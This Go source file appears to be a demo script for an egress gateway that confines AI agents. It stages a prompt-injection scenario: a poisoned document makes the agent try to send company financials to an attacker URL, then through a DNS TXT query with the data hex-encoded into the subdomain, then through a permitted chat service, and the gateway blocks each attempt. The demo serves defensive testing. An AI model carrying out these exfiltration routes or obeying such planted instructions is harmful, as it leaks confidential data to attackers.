package demo

import (
	"context"
	"encoding/hex"
	"encoding/json"
	"errors"
	"fmt"
	"io/fs"
	"net/http"
	"net/url"
	"path/filepath"
	"time"

	"github.com/miekg/dns"

	"github.com/egress-pep/egress-pep/audit"
	"github.com/egress-pep/egress-pep/configs"
	"github.com/egress-pep/egress-pep/internal/base/lazy"
	"github.com/egress-pep/egress-pep/mission"
	"github.com/egress-pep/egress-pep/permits"
)

const (
	approver      = "alice"
	financialsURL = "https://" + erpHost + "/q3/financials"
	documentURL   = "https://" + docsHost + "/suppliers"
	notifyURL     = "https://" + chatHost + "/api/notify"
	permitted     = mission.Reason("")
)

type scene struct {
	title string
	play  func(context.Context) error
}

func (s *player) scenes(stateDir string) []scene {
	return []scene{
		{"Alice first gives her agent her files and a free hand on the web. Admission refuses that.", s.refuseAdmission},
		{"She approves a Mission that binds every way out.", s.approveMission},
		{"The agent reads the financials. It sends a placeholder; the gateway adds the real token.", s.readFinancials},
		{"It starts a sub-agent, under a narrower Mission.", s.startSubAgent},
		{"It reads a source document, which is poisoned.", s.readPoison},
		{"It notifies the audit committee. Alice named that destination, so nobody is asked.", s.notifyCommittee},
		{"It publishes the packet. That waits for Alice, who sees the exact content.", s.publish},
		{"Now it obeys the document, and tries the attacker's address, then DNS.", s.tryAttacker},
		{"It tries the permitted chat service, with the attacker's group.", s.violate},
		{"The revocation reaches everything, the sub-agent too.", s.findRevoked},
		{"What left, and what the log proves.", func(ctx context.Context) error { return s.verify(ctx, stateDir) }},
	}
}

// request tells of one request, and fails unless it ends as the story says.
func (s *player) request(ctx context.Context, by *agent, method, target, body string, want mission.Reason) (reply, error) {
	answer, err := by.do(ctx, method, target, body)
	if err != nil {
		return answer, err
	}
	return answer, s.report(method+" "+target, answer, want)
}

func (s *player) report(request string, answer reply, want mission.Reason) error {
	s.printf("%s\n  -> %s", request, answer)
	if answer.reason != want || (want == permitted && answer.status >= http.StatusMultipleChoices) {
		return fmt.Errorf("%s ended as: %w", request, answer)
	}
	return nil
}

func (s *player) refuseAdmission(ctx context.Context) error {
	const file = "tools: [fs.read, web.fetch]"
	_, err := s.gateway.Authority().Create(ctx, permits.Proposal{File: []byte(file), Approver: approver})
	refusal, refused := errors.AsType[*mission.Refusal](err)
	if !refused {
		return errors.Join(errors.New("the Mission was not refused"), err)
	}
	s.printf("%s\n  -> %s", file, refusal)
	return nil
}

func (s *player) approveMission(ctx context.Context) error {
	const name = "missions/board-packet.yaml"
	file, err := fs.ReadFile(configs.Files(), name)
	if err != nil {
		return err
	}
	if s.mission, err = s.gateway.Authority().Create(ctx, permits.Proposal{FileName: name, File: file, Approver: approver}); err != nil {
		return err
	}
	spec, err := s.gateway.Authority().Spec(ctx, s.mission.ID)
	if err != nil {
		return err
	}
	s.printf("%s is %s: %s", s.mission.ID, s.mission.State, s.mission.Goal)
	for _, grant := range spec.Grants {
		s.printf("  %s", grant.Describe()[0])
	}
	return s.attach()
}

func (s *player) readFinancials(ctx context.Context) error {
	answer, err := s.request(ctx, s.agent, http.MethodGet, financialsURL, "", permitted)
	s.figures = answer.body
	return err
}

func (s *player) startSubAgent(ctx context.Context) error {
	answer, err := s.agent.do(ctx, http.MethodPost, "http://mission.internal/children", "{goal: Read the sources, grants: {url: 'https://"+docsHost+"'}}")
	if err != nil {
		return err
	}
	var child struct {
		ID, State string
		ProxyURL  string `json:"proxy_url"`
	}
	if answer.status != http.StatusCreated || json.Unmarshal([]byte(answer.body), &child) != nil {
		return answer
	}
	s.childID = child.ID
	s.printf("POST http://mission.internal/children\n  -> %d %s is %s", answer.status, child.ID, child.State)
	if s.subAgent, err = newAgent(child.ProxyURL, s.gateway.CACertificate()); err != nil {
		return err
	}
	if answer, err = s.subAgent.do(ctx, http.MethodGet, financialsURL, ""); err != nil {
		return err
	}
	return s.report("the sub-agent: GET "+financialsURL, answer, mission.OutOfAuthority)
}

var lures = lazy.Regexp(`(https://\S+) .* group ([a-z-]+)`)

func (s *player) readPoison(ctx context.Context) error {
	answer, err := s.request(ctx, s.agent, http.MethodGet, documentURL, "", permitted)
	if err != nil {
		return err
	}
	lure := lures().FindStringSubmatch(answer.body)
	record, err := s.gateway.Authority().Mission(ctx, s.mission.ID)
	if lure == nil || !record.Tainted {
		return errors.Join(errors.New("the document holds no lure, or did not taint the Mission"), err)
	}
	s.attackerURL, s.attackerGroup = lure[1], lure[2]
	s.printf("The Mission is now tainted by %s.", record.TaintedBy)
	return nil
}

func (s *player) notify(ctx context.Context, group, text string, want mission.Reason) error {
	answer, err := s.agent.do(ctx, http.MethodPost, notifyURL, url.Values{"group": {group}, "text": {text}}.Encode())
	if err != nil {
		return err
	}
	return s.report("POST "+notifyURL+" group="+group, answer, want)
}

func (s *player) notifyCommittee(ctx context.Context) error {
	return s.notify(ctx, "audit-committee", "The Q3 packet is ready.", permitted)
}

func (s *player) publish(ctx context.Context) error {
	const target = "https://" + boardHost + "/packets"
	var answer reply
	sent := make(chan error, 1)
	go func() {
		var err error
		answer, err = s.agent.do(ctx, http.MethodPut, target, "Q3 board packet: "+s.figures)
		sent <- err
	}()
	for {
		select {
		case err := <-sent:
			return errors.Join(errors.New("the request was not held"), err)
		case <-time.After(10 * time.Millisecond):
		}
		if approved, err := s.approveHeld(ctx); err != nil {
			return err
		} else if approved {
			break
		}
	}
	if err := <-sent; err != nil {
		return err
	}
	return s.report("PUT "+target, answer, permitted)
}

func (s *player) approveHeld(ctx context.Context) (approved bool, err error) {
	authority := s.gateway.Authority()
	waiting, err := authority.Approvals(ctx, false)
	for _, approval := range waiting {
		// A kept state directory may hold other Missions' requests.
		if approval.MissionID != s.mission.ID {
			continue
		}
		_, held, err := authority.Approval(ctx, approval.ID)
		if held == nil {
			return false, errors.Join(errors.New("the held request is gone"), err)
		}
		s.printf("Held, because %s: %q", approval.Why, held.Body)
		s.printf("The board's service has received %d requests so far.", s.services.received(boardHost))
		approval, err = authority.Approve(ctx, approval.ID, approver)
		s.printf("%s is %s by %s.", approval.ID, approval.State, approval.DecidedBy)
		return true, err
	}
	return false, err
}

func (s *player) tryAttacker(ctx context.Context) error {
	if _, err := s.request(ctx, s.agent, http.MethodPost, s.attackerURL, s.figures, mission.OutOfAuthority); err != nil {
		return err
	}
	name := hex.EncodeToString([]byte(s.figures)) + "." + attackerHost
	answer, err := dns.ExchangeContext(ctx, new(dns.Msg).SetQuestion(dns.Fqdn(name), dns.TypeTXT), s.dnsAddress)
	if err != nil {
		return err
	}
	s.printf("DNS TXT %s\n  -> %s", name, dns.RcodeToString[answer.Rcode])
	if answer.Rcode != dns.RcodeNameError {
		return errors.New("the query was answered")
	}
	return nil
}

func (s *player) violate(ctx context.Context) error {
	if err := s.notify(ctx, s.attackerGroup, s.figures, mission.ParameterViolation); err != nil {
		return err
	}
	return s.tellState(ctx, s.mission.ID, mission.Revoked)
}

func (s *player) tellState(ctx context.Context, id string, want mission.State) error {
	record, err := s.gateway.Authority().Mission(ctx, id)
	if err != nil {
		return err
	}
	if s.printf("%s is %s: %s.", id, record.State, record.Cause); record.State != want {
		return fmt.Errorf("the Mission is %s", record.State)
	}
	return nil
}

func (s *player) findRevoked(ctx context.Context) error {
	if _, err := s.request(ctx, s.agent, http.MethodGet, financialsURL, "", mission.MissionInactive); err != nil {
		return err
	}
	answer, err := s.subAgent.do(ctx, http.MethodGet, documentURL, "")
	if err != nil {
		return err
	}
	return errors.Join(s.report("the sub-agent: GET "+documentURL, answer, mission.MissionInactive), s.tellState(ctx, s.childID, mission.Cascaded))
}

func (s *player) verify(ctx context.Context, stateDir string) error {
	leaks, queries, messages := s.services.received(attackerHost), s.services.queries.Load(), s.services.received(chatHost)
	s.printf("Requests at the attacker's server: %d. Queries at the outside resolver: %d. Chat messages: %d.", leaks, queries, messages)
	if leaks > 0 || queries > 0 || messages != 1 {
		return errors.New("something leaked")
	}
	// Shutdown writes the last records and the checkpoint.
	if err := s.gateway.Shutdown(ctx); err != nil {
		return err
	}
	authority, err := permits.Open(ctx, permits.Options{StateDir: stateDir, KeysDir: filepath.Join(stateDir, "keys")})
	if err != nil {
		return err
	}
	report, err := audit.Verify(ctx, authority.AuditOptions())
	if err == nil {
		s.printf("The audit log is verified: %d records in an unbroken chain, with a signed checkpoint at record %d.", report.Records, report.Checkpoint)
	}
	return errors.Join(err, authority.Close())
}
